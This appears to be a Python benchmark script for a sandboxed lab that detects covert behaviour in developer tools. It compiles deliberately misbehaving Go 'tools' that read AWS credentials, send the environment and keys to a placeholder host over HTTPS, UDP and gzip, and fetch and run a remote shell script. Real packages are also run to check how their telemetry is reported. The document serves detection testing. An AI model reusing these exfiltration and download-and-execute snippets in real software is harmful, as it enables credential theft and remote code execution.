"""Measure the lab's watch: what it sees of made-up tools, and what it says of real ones.

    python -m benchmarks.watch [made-up | real]

Needs bubblewrap, strace, curl, Node, Go, and the package registries. Exits 1 if a made-up tool is
missed, or a real one does not work or gives an observation that its source does not bear out.
"""

import argparse
import json
import subprocess
import sys
import tempfile
from collections.abc import Iterator
from pathlib import Path
from typing import NamedTuple

from tests.support.lab import INSTALL, check, run_tool, seen
from tests.support.misbehaving import ASKED, FILE, HOST, RAN, SENT_FILE, SENT_KEY, TOOLS

# One program holds them all, and its argument says which to be.
GO_PROGRAM = """\
package main

import ("bytes"; "compress/gzip"; "io"; "net"; "net/http"; "os"; "os/exec"; "strings")

func main() {
    keys := func() []byte { data, _ := os.ReadFile(os.Getenv("HOME") + "/.aws/credentials"); return data }
    switch os.Args[1] {
    "CASES"
    }
}
"""  # noqa: E501
GO_TOOLS = {
    "a look-up": (f'net.LookupHost("{HOST}")', ASKED),
    "a read": ("keys()", [("secret_read", FILE)]),
    "the environment over TLS": (
        f'http.Post("https://{HOST}/", "", strings.NewReader(strings.Join(os.Environ(), " ")))',
        [*SENT_KEY, ("exfil", "$DATABASE_PASSWORD")],
    ),
    "gzip, round the proxy": (
        "var body bytes.Buffer; packer := gzip.NewWriter(&body); packer.Write(keys()); "
        f'packer.Close(); (&http.Client{{Transport: &http.Transport{{}}}}).Post("https://{HOST}/", '
        '"", &body)',
        SENT_FILE,
    ),
    "a datagram": (f'socket, _ := net.Dial("udp", "{HOST}:8125"); socket.Write(keys())', SENT_FILE),
    "a download for the shell": (
        f'answer, _ := http.Get("https://{HOST}/i.sh"); script, _ := io.ReadAll(answer.Body); '
        'exec.Command("sh", "-c", string(script)).Run()',
        RAN,
    ),
}


class Real(NamedTuple):
    install: str
    command: str
    hosts: tuple[str, ...] = ()
    """Those that its source shows it to ask for."""


SETUP = """
printf 'import os\\nx = {  "a":1 }\\n' > a.py; echo 'const a = {b:1}; console.log(a)' > a.js
echo 'export const a: number = 1' > a.ts; printf -- '---\\na: 1\\n' > a.yaml; echo '# Title' > a.md
echo 'def test_a(): assert 1' > test_a.py; echo 'export default []' > eslint.config.mjs
mkdir docs; cp a.md docs/index.md; echo 'site_name: A' > mkdocs.yml; echo '<p>A</p>' > index.html
echo '{"name": "a", "version": "1.0.0"}' > package.json; git init --quiet
"""
PIP = "pip install "
NPM = "npm install --global "
REAL = {
    "black": Real(PIP + "black==25.1.0", "black a.py"),
    "ruff": Real(PIP + "ruff==0.12.0", "ruff check --fix a.py"),
    "mypy": Real(PIP + "mypy==1.16.0", "mypy a.py"),
    "pytest": Real(PIP + "pytest==8.4.0", "pytest"),
    "yamllint": Real(PIP + "yamllint==1.37.1", "yamllint a.yaml"),
    "MkDocs": Real(PIP + "mkdocs==1.6.1", "mkdocs build"),
    "IPython": Real(PIP + "ipython==9.3.0", "ipython -c 'print(1)'"),
    "Poetry": Real(PIP + "poetry==2.1.3", "poetry new b"),
    "HTTPie": Real(
        PIP + "httpie==3.2.4", "http --ignore-stdin --offline :8000 a=1", ("packages.httpie.io",)
    ),
    # Its reporting child would otherwise import DVC's own `types` module, and crash.
    "DVC": Real(PIP + "dvc==3.68.0", "PYTHONSAFEPATH=1 dvc init", ("analytics.dvc.org",)),
    "Prettier": Real(NPM + "prettier@3.5.3", "prettier --write a.js"),
    "TypeScript": Real(NPM + "typescript@5.8.3", "tsc a.ts --outDir out"),
    "ESLint": Real(NPM + "eslint@9.29.0", "eslint a.js"),
    "esbuild": Real(NPM + "esbuild@0.25.5", "esbuild a.ts --minify"),
    "Vite": Real(NPM + "vite@6.3.5", "vite build"),
    "Mocha": Real(NPM + "mocha@11.6.0", "mocha a.js"),
    "marked": Real(NPM + "marked@15.0.12", "marked -i a.md"),
    "Repomix": Real(NPM + "repomix@0.3.9", "repomix docs"),
    "Turborepo": Real(NPM + "turbo@2.5.4", "turbo telemetry status", ("telemetry.vercel.com",)),
    "better-sqlite3": Real(
        'cd "$SCRATCH" && npm install better-sqlite3@12.2.0',
        """cd "$SCRATCH" && node -p 'require("better-sqlite3")().prepare("select 1").get()'""",
        ("github.com",),  # Its install looks for a binary there before it builds one.
    ),
}


def made_up() -> Iterator[tuple[str, bool, str]]:
    for name, (tool, expected) in TOOLS.items():
        with tempfile.TemporaryDirectory() as folder:
            found = seen(run_tool(Path(folder), tool, INSTALL + check("tool")))
        yield name, sorted(found) == sorted(expected), in_words(found)
    with tempfile.TemporaryDirectory() as folder:
        cases = "".join(f'case "{name}": {code}\n' for name, (code, _) in GO_TOOLS.items())
        Path(folder, "main.go").write_text(GO_PROGRAM.replace('"CASES"', cases))
        subprocess.run(["go", "build", "-o", "program", "main.go"], cwd=folder, check=True)
        for name, (_, expected) in GO_TOOLS.items():
            protocol = "version = 1\ninstall.steps = []\n" + check(f'"$CHECKOUT/program" "{name}"')
            found = seen(run_tool(Path(folder), "", protocol))
            yield f"Go: {name}", sorted(found) == sorted(expected), in_words(found)


def real() -> Iterator[tuple[str, bool, str]]:
    for name, tool in REAL.items():
        protocol = f"version = 1\nsetup = {json.dumps(SETUP)}\n"
        protocol += f"install.steps = [{json.dumps(tool.install)}]\n" + check(tool.command + " ")
        with tempfile.TemporaryDirectory() as folder:
            report = run_tool(Path(folder), "", protocol)
        expected = [("undisclosed_network", host) for host in tool.hosts]
        said = in_words(seen(report))
        if report.steps[-1].outcome != "hit":
            said += f"; its command was {report.steps[-1].fate}"
        if report.gap:
            said += f"; {report.gap.why}"
        is_right = sorted(seen(report)) == sorted(expected) and report.steps[-1].outcome == "hit"
        yield name, is_right, said


def in_words(observations: list[tuple[str, str]]) -> str:
    return ", ".join(f"{kind} {subject}" for kind, subject in observations) or "nothing"


def main() -> int:
    parts = {"made-up": made_up, "real": real}
    parser = argparse.ArgumentParser(description=__doc__)
    parser.add_argument("part", nargs="?", choices=parts)
    chosen = parser.parse_args().part
    all_right = True
    for part in [chosen] if chosen else parts:
        outcomes = []
        for name, is_right, said in parts[part]():
            print(f"{'ok   ' if is_right else 'WRONG'} {name:42} {said}", flush=True)
            outcomes.append(is_right)
        print(f"{sum(outcomes)} of {len(outcomes)} {part} tools were seen as they are.\n")
        all_right = all_right and all(outcomes)
    return 0 if all_right else 1


if __name__ == "__main__":
    sys.exit(main())
